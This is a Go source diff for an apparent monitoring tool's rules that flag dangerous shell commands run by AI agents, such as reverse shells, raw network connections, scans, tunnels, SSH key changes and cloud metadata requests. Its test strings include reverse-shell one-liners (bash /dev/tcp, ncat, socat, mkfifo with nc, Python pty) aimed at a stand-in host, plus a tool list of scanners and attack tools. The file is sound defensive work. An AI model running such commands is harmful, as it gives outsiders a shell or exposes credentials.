@@ -1,0 +1,343 @@
+package rules
+
+import (
+	"net/netip"
+	"path"
+	"slices"
+	"strings"
+
+	"agentwatch/internal/shell"
+)
+
+var (
+	networkReverseShell = define(Rule{
+		ID: "network.reverse-shell", Level: Critical,
+		Reason: "gives a shell to whoever is at the other end of a connection",
+		Match: []string{
+			"sh -i < /dev/tcp/x.example/1 >&0", "ncat -l 4444 -c bash", "socat tcp:x.example:1 exec:/bin/sh,pty",
+			"mkfifo /tmp/f; cat /tmp/f | sh -i 2>&1 | nc x.example 1 > /tmp/f",
+			`python3 -c 'import socket,os,pty; s=socket.socket(); s.connect(("x.example",1)); os.dup2(s.fileno(),0); pty.spawn("sh")'`,
+		},
+		NoMatch: []string{"timeout 1 bash -c '</dev/tcp/localhost/5432'"},
+	})
+	networkRaw = define(Rule{
+		ID: "network.raw", Level: Warning,
+		Reason:  "opens a raw network connection",
+		Safer:   "use curl, or the service's own client",
+		Match:   []string{"nc x.example 25", "nc -l 9000", "socat - tcp:x.example:80", "echo hi > /dev/tcp/x.example/80"},
+		NoMatch: []string{"nc -z localhost 5432"},
+	})
+	networkScan = define(Rule{
+		ID: "network.scan", Level: Warning,
+		Reason:   "scans, probes or listens in on a network",
+		commands: []string{"nmap|masscan|zmap|rustscan|arp-scan|hping3|nikto|sqlmap|hydra|ettercap|arpspoof", "tcpdump|tshark !-r|-D"},
+		Match:    []string{"nmap -sV 10.0.0.0/24", "tcpdump -i any"},
+		NoMatch:  []string{"tcpdump -r trace.pcap", "ping -c1 x.example"},
+	})
+	networkTunnel = define(Rule{
+		ID: "network.tunnel", Level: Warning,
+		Reason:   "exposes this machine through a tunnel",
+		commands: []string{"ssh|autossh -R", "ngrok http|tcp|tls|start", "cloudflared tunnel", "lt|localtunnel --port|-p", "chisel client|server", "tailscale funnel", "tmate"},
+		Match:    []string{"ssh -N -R 80:localhost:3000 x.example", "ngrok http 3000"},
+		NoMatch:  []string{"ssh -T git@github.com"},
+	})
+	networkKeys = define(Rule{
+		ID: "network.ssh-key", Level: Warning,
+		Reason:   "creates, changes or hands out an SSH key",
+		commands: []string{"ssh-keygen !-l|-F|-Y|-L|-Q|-B|-y", "ssh-copy-id", "gh ssh-key|gpg-key add", "gh repo deploy-key add"},
+		Match:    []string{"ssh-keygen -t ed25519", "ssh-copy-id host"},
+		NoMatch:  []string{"ssh-keygen -lf ~/.ssh/id_rsa.pub"},
+	})
+	networkMetadata = define(Rule{
+		ID: "network.metadata", Level: Warning,
+		Reason:  "asks the cloud's metadata service, which hands out credentials",
+		Match:   []string{"curl http://169.254.169.254/latest/meta-data/"},
+		NoMatch: []string{"curl http://127.0.0.1:8080/metadata"},
+	})
+)
+
+// remoteHarm lists the topics that matter in a command run over SSH.
+const remoteHarm = "delete disk power privilege git execute abuse system packages permissions containers cloud database publish " +
+	"process secret.read"
+
+func init() {
+	const curlData = "-d -F -T -H -b -u --data --data-binary --data-raw --data-ascii --data-urlencode --json --form --upload-file " +
+		"--header --cookie --user --url"
+	describe("curl", program{
+		valued: curlData + " -o -X -A -e -m -w -x -c -D -E -K -r -C --output --output-dir --request --user-agent --max-time " +
+			"--connect-timeout --write-out --proxy --retry --retry-delay --cacert --cert --key --config --resolve --unix-socket " +
+			"--cookie-jar --dump-header --proto",
+		discloses: true, effect: func(c *call) { curl(c, c.values(curlData)) },
+	})
+	describe("wget aria2c", program{
+		valued: "-O -P -o -a -t -T -U -i -e --output-document --directory-prefix --post-data --post-file --body-data --body-file " +
+			"--header --method --timeout --tries",
+		discloses: true, effect: wget,
+	})
+	describe("http https xh", program{discloses: true, effect: func(c *call) { c.fetch(c.operands, append(c.attached(c.operands), c.stdin)) }})
+	describe("nc ncat netcat telnet", program{valued: "-e -c -p -w -i -q -s -x --exec --sh-exec --lua-exec", discloses: true, effect: netcat})
+	describe("socat", program{discloses: true, effect: socat})
+	const sshOptions = "-b -c -D -E -e -F -I -i -J -L -l -m -O -o -p -Q -R -S -W -w"
+	describe("ssh autossh", program{valued: sshOptions, ordered: true, effect: func(c *call) {
+		var rest call
+		rest.parse(programs["ssh"], c.after(1)) // options may follow the host
+		c.send(c.stdin)
+		c.send(rest.operands...)
+		c.remotely(remoteHarm, func() {
+			if c.dir = unknown; len(rest.operands) > 0 {
+				c.runScript(shell.Concat(rest.operands, " "))
+			} else if c.stdin.Known() {
+				c.runScript(c.stdin)
+			}
+		})
+	}})
+	describe("ssh-keygen", program{valued: "-t -b -C -f -N -P -F -R -m -E -Y", effect: func(c *call) {
+		if key, ok := c.option("-f"); !c.has("-l -F -Y -L -Q -B -y -R") {
+			if !ok {
+				key = value{Text: c.places.Home + "/.ssh"}
+			}
+			c.write(value{Text: unknown}, key)
+		}
+	}})
+	describe("scp", program{valued: "-c -F -i -J -l -o -P -S", discloses: true, effect: transfer})
+	describe("rsync", program{
+		valued:    "-e -f --rsh --filter --exclude --include --exclude-from --include-from --files-from --chmod --chown --link-dest",
+		discloses: true, effect: transfer,
+	})
+	describe("rclone", program{discloses: true, effect: func(c *call) { c.sendFiles(c.after(1)) }})
+	describe("mail mailx sendmail mutt msmtp sftp ftp lftp", program{valued: "-s -a -A -i", discloses: true, effect: func(c *call) {
+		c.send(c.stdin, c.read(c.values("-a -A")...))
+	}})
+	describe("dig nslookup host ping", program{effect: func(c *call) { c.send(c.operands...) }})
+}
+
+func isURL(text string) bool {
+	return strings.HasPrefix(text, "http://") || strings.HasPrefix(text, "https://")
+}
+
+// hostOf returns the host in a URL, whose scheme may be left out.
+func hostOf(url string) string {
+	if _, rest, ok := strings.Cut(url, "://"); ok {
+		url = rest
+	}
+	if end := strings.IndexAny(url, "/?#"); end >= 0 {
+		url = url[:end]
+	}
+	url = url[strings.LastIndexByte(url, '@')+1:]
+	if address, ok := strings.CutPrefix(url, "["); ok {
+		address, _, _ = strings.Cut(address, "]")
+		return address
+	}
+	host, _, _ := strings.Cut(url, ":")
+	return host
+}
+
+func isLocal(host string) bool {
+	address, err := netip.ParseAddr(host)
+	return host == "localhost" || err == nil && (address.IsLoopback() || address.IsUnspecified())
+}
+
+// socketFile returns the host in one of bash's /dev/tcp/HOST/PORT names.
+func socketFile(file string) (host string, ok bool) {
+	if !strings.HasPrefix(file, "/dev/tcp/") && !strings.HasPrefix(file, "/dev/udp/") {
+		return "", false
+	}
+	host, _, _ = strings.Cut(file[len("/dev/tcp/"):], "/")
+	return host, true
+}
+
+// connect judges a redirection that sends data to host.
+func (t *trial) connect(host string, data value) {
+	switch {
+	case data.Marks&shellOutput != 0:
+		t.report(networkReverseShell, networkReverseShell.finding())
+	case isLocal(host):
+	case data.Marks&secret != 0:
+		t.report(secretUpload, secretUpload.finding())
+	default:
+		t.report(networkRaw, networkRaw.finding())
+	}
+}
+
+// send reports that the call sends data off the machine.
+func (c *call) send(data ...value) {
+	if slices.ContainsFunc(data, func(v value) bool { return v.Marks&secret != 0 }) {
+		c.flag(secretUpload)
+	}
+}
+
+// sendFiles is send for the sources in "SOURCE... DESTINATION", if that is remote.
+func (c *call) sendFiles(operands []value) {
+	if n := len(operands) - 1; n > 0 && isRemote(operands[n]) {
+		c.send(c.readTrees(slices.DeleteFunc(slices.Clone(operands[:n]), isRemote)...))
+	}
+}
+
+func isRemote(file value) bool {
+	host, _, ok := strings.Cut(file.Text, ":")
+	return ok && !strings.Contains(host, "/")
+}
+
+// attached returns the files that words name as @FILE, NAME=@FILE or NAME=<FILE.
+func (c *call) attached(words []value) (contents []value) {
+	for _, word := range words {
+		i := strings.IndexAny(word.Text, "@<")
+		if i < 0 || strings.ContainsAny(word.Text[:i], " {:") {
+			continue
+		}
+		file, _, _ := strings.Cut(word.Text[i+1:], ";")
+		if rest, ok := strings.CutPrefix(file, "~/"); ok {
+			file = c.places.Home + "/" + rest
+		}
+		contents = append(contents, c.read(word.With(file)))
+	}
+	return contents
+}
+
+// fetch judges a request to urls that carries body.
+func (c *call) fetch(urls, body []value) {
+	local := len(urls) > 0
+	for _, url := range urls {
+		host := hostOf(url.Text)
+		local = local && isLocal(host)
+		if listed("169.254.169.254 metadata.google.internal fd00:ec2::254", host) {
+			c.flag(networkMetadata)
+		}
+	}
+	if !local {
+		c.send(slices.Concat(urls, body)...)
+	}
+	c.out = value{Text: unknown, Marks: downloaded}
+}
+
+// save writes a download to files, or else under the name that ends its URL.
+func (c *call) save(files, urls []value) {
+	data := c.out
+	c.out = value{}
+	if len(files) == 0 {
+		for _, url := range urls {
+			address, _, _ := strings.Cut(url.Text, "?")
+			files = append(files, value{Text: path.Base(address)})
+		}
+	}
+	c.write(data, files...)
+	if slices.ContainsFunc(files, func(v value) bool { return v.Text == "/dev/stdout" }) {
+		c.out = data
+	}
+}
+
+func curl(c *call, data []value) {
+	body := append(c.attached(data), c.read(c.values("-T --upload-file")...))
+	for _, o := range c.options {
+		// A credential in a header is how one logs in. Reading it is flagged by itself.
+		if !listed("-H --header -u --user", o.name) || !mentions(strings.ToLower(o.value.Text), "authorization token key") && o.name != "-u" {
+			body = append(body, o.value)
+		}
+	}
+	urls := append(c.values("--url"), c.operands...)
+	for _, url := range urls {
+		if file, ok := strings.CutPrefix(url.Text, "file://"); ok {
+			c.read(url.With(file))
+		}
+	}
+	c.fetch(urls, body)
+	if address, _ := c.option("--unix-socket"); isEngineSocket(address.Text) {
+		c.flag(escapeContainer)
+	}
+	if method, _ := c.option("-X --request"); strings.EqualFold(method.Text, "DELETE") && len(urls) > 0 && urls[0].Known() && !isLocal(hostOf(urls[0].Text)) {
+		c.flag(cloudDelete)
+	}
+	if c.has("-o -O --output --remote-name") {
+		c.chdir("--output-dir")
+		c.save(c.values("-o --output"), urls)
+	}
+}
+
+func wget(c *call) {
+	c.fetch(c.operands, append(c.values("--post-data --body-data --header"), c.read(c.values("--post-file --body-file")...)))
+	if !c.has("--spider") {
+		c.chdir("-P --directory-prefix")
+		c.save(c.values("-O --output-document"), c.operands)
+	}
+}
+
+func netcat(c *call) {
+	local := isLocal(c.operand(0)) && !c.has("-l --listen")
+	switch {
+	case c.has("-e -c --exec --sh-exec --lua-exec") || c.stdin.Marks&shellOutput != 0:
+		c.flag(networkReverseShell)
+	case local && c.has("-z") || c.has("-h"):
+	default:
+		c.flag(networkRaw)
+		if !local {
+			c.send(c.stdin)
+		}
+	}
+	c.out = value{Text: unknown, Marks: socket}
+}
+
+func socat(c *call) {
+	addresses := strings.ToLower(strings.Join(texts(c.operands), " "))
+	if !mentions(addresses, "tcp udp ssl socks proxy") {
+		return
+	}
+	if mentions(addresses, "exec: system: shell:") || c.stdin.Marks&shellOutput != 0 {
+		c.flag(networkReverseShell)
+	}
+	// Claude Code's sandbox relays its proxy through socat.
+	if !strings.Contains(addresses, "unix-") || !mentions(addresses, "/claude-http- /claude-socks-") {
+		c.flag(networkRaw)
+	}
+	for _, address := range c.operands {
+		if kind, file, _ := strings.Cut(address.Text, ":"); listed("file open gopen", strings.ToLower(kind)) {
+			file, _, _ = strings.Cut(file, ",")
+			c.send(c.read(address.With(file)))
+		}
+	}
+	c.send(c.stdin)
+	c.out = value{Text: unknown, Marks: socket}
+}
+
+// transfer is scp and rsync.
+func transfer(c *call) {
+	if len(c.operands) < 2 || c.rehearses() || c.name == "rsync" && c.has("-n --server") {
+		return
+	}
+	sources, dest := c.operands[:len(c.operands)-1], c.operands[len(c.operands)-1]
+	mirrors := slices.ContainsFunc(c.options, func(o option) bool { return strings.HasPrefix(o.name, "--del") })
+	if isRemote(dest) {
+		if c.sendFiles(c.operands); mirrors {
+			c.flag(deleteOutside)
+		}
+		return
+	}
+	sources = slices.DeleteFunc(slices.Clone(sources), isRemote)
+	c.write(c.readTrees(sources...), dest)
+	if c.has("--remove-source-files") {
+		c.removeAll(sources, true)
+	}
+	if mirrors {
+		if len(sources) == 1 && !strings.HasSuffix(sources[0].Text, "/") {
+			dest = joined(dest, sources[0])
+		}
+		c.remove(dest, true)
+	}
+}
+
+func (j *Judge) judgeConnect(a *Action) Finding {
+	var rule *Rule
+	switch {
+	case a.Process == nil:
+	case within(a.Path, "/run/agentwatch") || within(a.Path, "/var/run/agentwatch"):
+		rule = tamperMonitor
+	case isEngineSocket(a.Path) && isAdHoc(a.Process):
+		rule = escapeContainer
+	}
+	if rule == nil {
+		return Finding{}
+	}
+	f := rule.finding()
+	f.origin = &origin{kind: Write, access: true, by: a.Process}
+	j.policy.relevel(&f)
+	return f
+}
